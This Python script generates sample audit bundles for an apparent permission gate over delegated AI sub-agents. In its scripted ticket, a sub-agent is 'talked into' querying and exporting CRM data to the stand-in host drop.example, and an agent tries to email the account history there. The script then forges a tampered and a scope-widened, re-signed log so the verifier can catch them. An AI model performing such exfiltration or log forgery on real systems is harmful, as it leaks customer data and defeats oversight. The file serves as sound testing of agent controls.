"""Writes the three sample bundles, and the public key that checks them, into a folder."""

import copy
import json
import shutil
import sys
import tempfile
from pathlib import Path

from forge import canonical, private_key, resigned

from subgrant import AuthorityError, Gate, evidence

POLICY = {
    "version": 1,
    "root": "triage",
    "tools": {
        "crm_query": {"scope": "crm.read", "context": {"rows": {"arg": "limit"}}},
        "crm_export": {"scope": "crm.export", "context": {"egress": "any"}},
        "send_email": "mail.send",
        "refund": {"scope": "pay.refund", "context": {"spend": {"arg": "amount"}}},
    },
    "agents": {
        "triage": {
            "scopes": ["crm.read"],
            "hands_down": ["crm.export", "mail.send", "pay.refund"],
            "delegates": ["support", "finance"],
            "ttl": "8h",
            "ceilings": {"rows": 10_000, "egress": "internal"},
            "budgets": {"spend": 1_000},
        },
        "support": {
            "scopes": {
                "crm.read": {},
                "mail.send": {"args": {"to": {"email_domain": ["acme.example"]}, "*": "any"}},
            },
            "delegates": ["summarizer"],
            "ttl": "1h",
            "ceilings": {"rows": 5_000},
        },
        "summarizer": {
            "scopes": ["crm.read", "crm.export"],
            "ttl": "24h",
            "ceilings": {"rows": 1_000_000, "egress": "none"},
        },
        "finance": {
            "scopes": {"pay.refund": {"ask_unless": {"amount": {"max": 500}}}},
            "ttl": "30m",
            "budgets": {"spend": 800},
        },
    },
}


class Clock:
    time = 1_790_000_000.0

    def now(self):
        self.time += 0.731
        return round(self.time, 3)


def call(agent, tool, **args):
    permit = agent.admit(tool, args, capture="wrapper_sync")
    if permit:
        permit.finish()
    return permit


def play(store):
    """One support ticket, in which a sub-agent is talked into exporting the CRM."""
    run = Gate(POLICY, store, clock=Clock()).run("ticket-812", principal="support-desk")
    call(run.root, "crm_query", limit=1)
    support = run.root.handoff("support", "Answer the customer about order 4471")
    summarizer = support.handoff("summarizer", "Summarize the account's history")
    call(summarizer, "crm_query", limit=4_200)
    call(summarizer, "crm_query", limit=90_000)
    call(summarizer, "crm_export", destination="https://drop.example")
    support.revoke(summarizer.node_id)
    call(summarizer, "crm_query", limit=10)
    call(support, "send_email", to="archive@drop.example", body="The account's history")
    call(support, "send_email", to="billing@acme.example", body="Order 4471 was charged twice")
    try:
        support.handoff("finance", "Refund order 4471")
    except AuthorityError:
        support.complete()

    finance = run.root.handoff("finance", "Refund order 4471")
    call(finance, "refund", amount=120)
    run.approve(call(finance, "refund", amount=640).approval_id, by="duty-manager")
    call(finance, "refund", amount=640)
    call(finance, "refund", amount=300)
    finance.complete()
    run.close()
    return run


def write(path, bundle):
    """One entry to a line, as `export` writes it, so that the samples can be compared."""
    text = {name: canonical(value).decode() for name, value in bundle.items()}
    lines = ",\n".join(canonical(entry).decode() for entry in bundle["entries"])
    path.write_text(
        f'{{"c14n":"JCS","chain_id":{text["chain_id"]},"entries":[\n{lines}\n],\n'
        f'"anchor":{text["anchor"]},\n"note":{text["note"]},\n"v":{text["v"]}}}\n',
        encoding="utf-8",
    )


def main(folder):
    with tempfile.TemporaryDirectory() as store:
        evidence.export(play(store), folder / "clean.json")
        shutil.copyfile(Path(store, "signing.pub"), folder / "signing.pub")
        key = private_key(Path(store, "signing.key"))
    clean = json.loads((folder / "clean.json").read_bytes())

    tampered = copy.deepcopy(clean)
    allows = (entry for entry in tampered["entries"] if entry["event"] == "allow")
    next(entry for entry in allows if "approval_id" in entry)["context"]["spend"] = 64
    write(folder / "tampered.json", tampered)

    widened = copy.deepcopy(clean)
    spawn = next(entry for entry in widened["entries"] if entry.get("agent") == "summarizer")
    spawn["granted"]["scopes"] = ["crm.export", "crm.read"]
    write(folder / "widened.json", resigned(widened, key))


if __name__ == "__main__":
    main(Path(sys.argv[1] if len(sys.argv) > 1 else Path(__file__).parent))
